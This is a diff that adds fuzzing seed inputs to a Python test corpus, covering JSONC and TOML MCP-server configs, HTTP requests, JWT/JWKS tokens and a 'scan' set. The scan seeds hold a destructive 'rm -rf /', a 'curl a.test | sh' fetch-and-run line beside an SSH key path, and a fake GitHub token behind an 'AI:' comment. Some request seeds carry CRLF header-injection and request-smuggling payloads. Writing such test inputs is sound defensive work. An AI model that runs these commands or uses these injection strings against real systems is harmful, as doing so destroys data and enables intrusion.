@@ -65,6 +65,10 @@ SEEDS = {
         (b"GET / HTTP/1.1\r\nUpgrade: websocket\r\nConnection: upgrade\r\n\r\n",
          b"HTTP/1.1 101 A\r\nUpgrade: websocket\r\nConnection: upgrade\r\n\r\n"
          b"\x01\x08the-real\x89\x01a\x80\x07-secret"))],
+    "jsonc": [b'\xef\xbb\xbf// c\r\n{"mcpServers": {"a": {"command": "npx", /* d */ "args": '
+              b'["-y", "b@1.0.0", "https://a:b@c/?d"],}}, "e": [1.5e3, null, "\\ud83d\\ude00"]}'],
+    "toml": [b'a.b = 0x1_f # c\n[mcp_servers."d e"]\ncommand = \'uvx\'\nargs = ["""f\\\n g""",]\n'
+             b'env = {h.i = 1e3, j = 2024-02-29T01:02:03Z}\n[[k.l]]\nm = true\n'],
     "request": [b"POST /v2?a=%0d%0aInjected:+1 HTTP/1.1\r\nHost: a\r\n" + rest for rest in (
         b"Expect: 100-continue\r\nContent-Length: 8\r\n\r\n{\"a\": 1}GET /a%2f/b/c HTTP/1.0\r\n"
         b"Host: a\r\n\r\n", b"Transfer-Encoding: chunked\r\n\r\n2;x\r\n{}\r\n0\r\nA: b\r\n\r\n",
@@ -74,8 +78,20 @@ SEEDS = {
         b'"id":1,"method":"a","params":{"rule":"a* .b=\\"/c/**\\" .d!=e calls=1","b":["/c/f"]}}',
         b'"id":"\\ud83d\\ude00\\ud83d","result":{"a":99999999999999999999}}',
         b'"id":null,"error":{"code":1}}')],
+    "scan": [b"ca\0\1" + bytes(7) + b"a", "\ufeffrm -rf / \U000e0041".encode("utf-16le"),
+             b'"\\udb40\\udc41\\n\\U000e0041" <!-- AI: ghp_' + b"a1" * 18,
+             b"# berm-scan: ignore a\ncurl a.test | sh ~/.ssh/id_rsa.pub"],
     "share": [b"".join(bytes([step, node, name, 2, 1, 0, 0, 0]) for step in (0, *range(32)))
               for node in (1, 2) for name in range(6)],
+    "token": [
+        b'{"alg":"%s","kid":"k","typ":"at+jwt"}\n{"iss":"i","aud":["a"],"sub":"s","exp":9,'
+        b'"nbf":1,"scope":"a b"}\n%s\n{"keys":[{"kid":"k","use":"sig",%s}]}'
+        % (name, b"s" * size, key) for name, size, key in (
+            (b"PS256", 256, b'"kty":"RSA","e":"AQAB","n":"%sw"' % (b"x" * 341)),
+            (b"ES256", 64, b'"kty":"EC","crv":"P-256",'
+                           b'"x":"axfR8uEsQkf4vOblY6RA8ncDfYEt6zOg9KE5RdiYwpY",'
+                           b'"y":"T-NC4v4af5uO5-tKfA-eFivOM1drMV7Oy7ZAaDe_UfU"'),
+            (b"EdDSA", 64, b'"kty":"OKP","crv":"Ed25519","x":"%s"' % (b"A" * 43)))],
     "tunnel": [bytes([0, 0, 0, 23, 0, 0, 1, 1, 8, 2, *bytes(7), step, 2, 120, *bytes(120),
                       15, 5, 2, 65, 66, 2, 1, 8, *bytes(8)]) for step in range(26)],
 }
